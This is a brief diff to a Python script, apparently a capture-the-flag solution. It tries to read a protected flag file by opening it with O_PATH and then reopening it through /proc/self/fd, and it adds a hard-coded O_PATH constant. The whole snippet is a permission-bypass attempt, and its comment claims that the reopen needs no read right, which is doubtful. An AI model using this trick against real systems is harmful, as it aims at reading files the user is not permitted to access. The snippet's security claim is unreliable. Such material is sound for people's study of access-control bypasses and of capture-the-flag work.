@@ -8,5 +8,6 @@
 # ---
 # O_PATH needs no right, and /proc/self/fd opens the same file again.
 import os
-handle = os.open("/opt/app-root/flag.txt", os.O_PATH)
+O_PATH = 0o10000000  # which some builds of Python leave out of os
+handle = os.open("/opt/app-root/flag.txt", O_PATH)
 print(os.read(os.open(f"/proc/self/fd/{handle}", os.O_RDONLY), 99))
